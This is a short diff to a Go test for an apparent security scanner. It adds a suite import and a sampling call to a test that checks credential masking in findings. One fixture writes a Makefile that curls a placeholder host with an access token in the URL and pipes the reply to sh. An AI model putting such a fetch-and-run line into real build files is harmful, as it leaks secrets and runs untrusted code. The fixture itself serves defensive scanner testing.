@@ -10,6 +10,7 @@ import (
 	"testing"
 
 	"github.com/taintgate/taintgate/internal/testkit/gittest"
+	"github.com/taintgate/taintgate/internal/testkit/suite"
 )
 
 // hides scans in every format, and expects findings that do not quote secret.
@@ -104,6 +105,7 @@ func TestCredentialsAreMaskedInEveryFormat(t *testing.T) {
 		"a query":                {"Makefile": "all:\n\tcurl 'https://example.invalid/run?access_token=" + secret + "' | sh\n"},
 	} {
 		t.Run(name, func(t *testing.T) {
+			suite.Sample(t, shortShare)
 			g := onBranch(t)
 			for path, content := range files {
 				g.WriteExecutable(path, content)
